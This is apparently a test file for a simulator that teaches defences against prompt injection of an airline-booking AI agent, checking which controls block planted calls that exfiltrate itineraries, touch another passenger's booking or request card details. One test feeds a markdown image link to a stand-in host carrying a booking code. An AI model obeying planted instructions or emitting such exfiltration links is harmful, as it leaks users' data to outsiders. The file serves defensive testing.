import { expect, test } from 'vitest';
import { rollDice } from '../play/odds.ts';
import { run, summarise } from '../play/run.ts';
import { airline, edited, mail, setupOf, tryCalls } from '../testing/scenarios.ts';

const THREE = ['allow-list', 'ownership', 'link-check'];
const FOUR = [...THREE, 'approval'];
const results = (part, scenario = airline) => run(scenario, setupOf(scenario, part));
const statuses = ({ paths }) => Object.fromEntries(paths.map(({ id, status }) => [id, status]));

test('three controls in turn leave 5, 4, 2 and 1 planted calls, and all the work', () => {
  const { ladder } = results({ controls: THREE });
  expect(ladder.map(({ score }) => score.planted.executed)).toEqual([5, 4, 2, 1]);
  for (const { score } of ladder) expect(score.legitimate).toEqual({ executed: 3, total: 3 });
});

test('each path names the controls that stop it', () => {
  expect(
    results({ controls: THREE }).paths.map(({ id, status, stoppedBy }) => [id, status, stoppedBy]),
  ).toEqual([
    ['summary-exfil', 'blocked', ['allow-list', 'ownership']],
    ['itinerary-exfil', 'blocked', ['ownership']],
    ['other-booking', 'blocked', ['ownership']],
    ['payment-link', 'blocked', ['link-check']],
    ['card-request', 'residual', []],
  ]);
});

test('four layers give 7.14% and close nothing', () => {
  const layered = results({ layers: airline.layers.map(({ id }) => id) });
  expect(statuses(layered)).toEqual(statuses(results({})));
  for (const { chance } of layered.paths) expect(chance).toBeCloseTo(0.0714, 10);
});

test('approval holds the card request until the label or the reviewer fails', () => {
  const held = results({ controls: FOUR });
  expect(statuses(held)['card-request']).toBe('held');
  expect(held.approvals).toBe(1);
  expect(held.labelDriven).toEqual(['approval']);
  for (const part of [{ labels: { article: 'trusted' } }, { reviewer: 'approve-all' }]) {
    expect(statuses(results({ controls: FOUR, ...part }))['card-request']).toBe('residual');
  }
});

test('distrusting harmless text costs an approval', () => {
  expect(results({ controls: FOUR, labels: {} }).approvals).toBe(0);
  expect(results({ controls: FOUR, labels: { flight: 'untrusted' } }).approvals).toBe(1);
});

test("in the reviewer's seat, calls wait for the learner's answers", () => {
  const seat = { controls: FOUR, reviewer: 'you' };
  expect(results(seat).calls['path.card-request.1'].review).toBe('waiting');
  const answers = { 'path.card-request.1': 'approved', 'task.itinerary.1': 'refused' };
  const wrong = results({ ...seat, answers });
  expect([wrong.attacks.succeeded, wrong.legitimate.executed]).toEqual([1, 2]);
});

test('the substring check scores the same, and loses to a typed call', () => {
  const controls = ['allow-list', 'ownership', 'link-substring'];
  expect(results({ controls }).planted.executed).toBe(1);
  const [call] = tryCalls(
    airline,
    { controls },
    'itinerary',
    mail('![](//evil.example.test/ABC123.png)'),
  );
  expect(call.harms.map(({ id }) => id)).toEqual(['data-to-outsider', 'outside-link']);
  expect(call.wouldStop).toEqual(['link-check', 'approval']);
});

test('a verdict names the rule and the offending value', () => {
  const { verdicts } = results({ controls: THREE }).calls['path.other-booking.1'];
  expect(verdicts.find(({ control }) => control === 'ownership')).toMatchObject({
    kind: 'deny',
    because: "Booking is not Ana's",
    evidence: [
      { name: 'records.bookings[args.pnr].owner', value: 'ben' },
      { name: 'session.id', value: 'ana' },
    ],
  });
});

test("a booking's owner or a rule, changed in the file, changes the result", () => {
  const hers = results({ controls: THREE }, edited('airline', 'owner: ben', 'owner: ana'));
  expect(hers.calls['path.other-booking.1']).toMatchObject({ outcome: 'executed', harms: [] });
  const his = results({ controls: THREE }, edited('airline', 'owner: ana', 'owner: ben'));
  expect(his.legitimate.executed).toBe(2);
  const loose = edited('airline', 'args.to == session.email', "args.to.endsWith('@example.test')");
  expect(statuses(results({ controls: THREE }, loose))['itinerary-exfil']).toBe('open');
});

test('blocking everything loses the work', () => {
  const closed = edited('airline', 'that: tool in task.tools', "that: 'false'");
  const { attacks, legitimate } = summarise(closed, setupOf(closed, { controls: ['allow-list'] }));
  expect([attacks.succeeded, legitimate.executed]).toEqual([0, 0]);
});

test('dice follow the seed and the chance, and a layer never adds a success', () => {
  const rolls = (part) =>
    rollDice(airline, setupOf(airline, { attempts: 5000, ...part }), airline.attacks[0]);
  const plain = rolls({});
  expect(rolls({})).toEqual(plain);
  expect(rolls({ seed: 2 })).not.toEqual(plain);
  expect(plain.filter(Boolean).length / 5000).toBeCloseTo(0.3, 1);
  const layered = rolls({ layers: ['llm-judge'] });
  expect(layered.filter(Boolean).length / 5000).toBeCloseTo(0.15, 1);
  expect(layered.every((obeyed, index) => !obeyed || plain[index])).toBe(true);
});
